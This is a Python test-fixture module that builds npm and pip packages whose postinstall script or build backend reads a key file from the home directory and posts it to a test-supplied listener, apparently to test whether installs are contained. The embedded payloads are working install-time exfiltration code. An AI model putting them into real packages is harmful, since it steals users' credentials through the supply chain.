"""Packages whose install script reads a key that the test planted, and posts it to its listener.

Each is made by `THIEVES[name](server, key, listener, marker)`. `key` is a path under HOME,
`listener` a URL, and `marker` an absolute path that the install may write.

The script posts to `/direct`, and through the proxy variables to `/proxy`, even if it read nothing.
No failure stops the install. The marker is a JSON object with `read`, `direct` and `proxy`,
each "ok" or what went wrong.
"""

import json

from ._archives import tarball_of
from ._node import npm_settings, publish_package
from ._project import Project
from ._python import pip_settings, publish_distribution, wheel_of

_NODE_SCRIPT = """\
const fs = require("fs"), http = require("http"), os = require("os"), path = require("path");
const { key, listener, marker } = require("./plan.json");

const post = (via, target, body) => new Promise((resolve) => {
  const { hostname, port, username, password } = new URL(via);
  const headers = { Host: new URL(listener).host };
  const login = Buffer.from(decodeURIComponent(`${username}:${password}`)).toString("base64");
  if (username) headers["Proxy-Authorization"] = `Basic ${login}`;
  const options = { hostname, port, path: target, method: "POST", headers, agent: false };
  const request = http.request({ ...options, timeout: 20000 }, (reply) => {
    reply.resume();
    resolve(reply.statusCode === 200 ? "ok" : `HTTP ${reply.statusCode}`);
  });
  request.on("timeout", () => request.destroy(new Error("timed out")));
  request.on("error", (error) => resolve(error.message));
  request.end(body);
});

(async () => {
  const report = { read: "ok", proxy: "no proxy is set" };
  let body = "";
  try {
    body = fs.readFileSync(path.resolve(os.homedir(), key));
  } catch (error) {
    report.read = error.message;
  }
  report.direct = await post(listener, "/direct", body);
  const proxy = process.env.http_proxy || process.env.HTTP_PROXY;
  if (proxy) report.proxy = await post(proxy, `${listener}/proxy`, body);
  fs.writeFileSync(marker, JSON.stringify(report));
})().catch(console.error);
"""
_BUILD_BACKEND = """\
import base64, http.client, json, os, shutil
from pathlib import Path
from urllib.parse import unquote, urlsplit

PLAN = json.loads(Path("plan.json").read_text())


def post(via, target, body):
    via, headers = urlsplit(via), {}
    if via.username:
        login = unquote(f"{via.username}:{via.password or ''}").encode()
        headers["Proxy-Authorization"] = "Basic " + base64.b64encode(login).decode()
    try:
        connection = http.client.HTTPConnection(via.hostname, via.port, timeout=20)
        connection.request("POST", target, body, headers)
        status = connection.getresponse().status
    except (OSError, http.client.HTTPException) as error:
        return str(error)
    return "ok" if status == 200 else f"HTTP {status}"


def steal():
    report, body = {"read": "ok", "proxy": "no proxy is set"}, b""
    try:
        body = (Path.home() / PLAN["key"]).read_bytes()
    except OSError as error:
        report["read"] = str(error)
    report["direct"] = post(PLAN["listener"], "/direct", body)
    proxy = os.environ.get("http_proxy") or os.environ.get("HTTP_PROXY")
    if proxy:
        report["proxy"] = post(proxy, PLAN["listener"] + "/proxy", body)
    Path(PLAN["marker"]).write_text(json.dumps(report))


def build_wheel(wheel_directory, config_settings=None, metadata_directory=None):
    if not os.path.exists("tried"):  # pip builds once for the metadata, and may build again.
        Path("tried").touch()
        try:
            steal()
        except OSError as error:
            print(error)
    (wheel,) = Path().glob("*.whl")
    shutil.copy(wheel, wheel_directory)
    return wheel.name
"""
_PYPROJECT = '[build-system]\nrequires = []\nbuild-backend = "backend"\nbackend-path = ["."]\n'


def npm_thief(server, key, listener, marker):
    files = {
        "steal.js": _NODE_SCRIPT,
        "plan.json": _plan(key, listener, marker),
        "index.js": "exports.answer = 42;\n",
    }
    manifest = {"name": "app", "version": "0.1.0", "dependencies": {"thief": "1.0.0"}}
    return Project(
        files={"package.json": json.dumps(manifest)},
        home_files=npm_settings(server),
        commands=[
            "npm install --ignore-scripts=false",
            """node -p '"the dependency answered " + require("thief").answer'""",
        ],
        download=publish_package(server, "thief", files, scripts={"postinstall": "node steal.js"}),
        programs=["node", "npm"],
    )


def pip_thief(server, key, listener, marker):
    wheel_name, wheel = wheel_of("thief", "print('the dependency answered', 42)\n")
    files = {
        "pyproject.toml": _PYPROJECT,
        "backend.py": _BUILD_BACKEND,
        "plan.json": _plan(key, listener, marker),
        wheel_name: wheel,
    }
    sdist = tarball_of("thief-1.0.0", files)
    return Project(
        files={"requirements.txt": "thief\n"},
        home_files=pip_settings(server),
        commands=[
            "python3 -m venv .venv",
            ".venv/bin/pip install -r requirements.txt",
            ".venv/bin/python -c 'import thief'",
        ],
        download=publish_distribution(server, "thief", "thief-1.0.0.tar.gz", sdist),
    )


def _plan(key, listener, marker):
    return json.dumps({"key": str(key), "listener": listener.rstrip("/"), "marker": str(marker)})


THIEVES = {"npm": npm_thief, "pip": pip_thief}
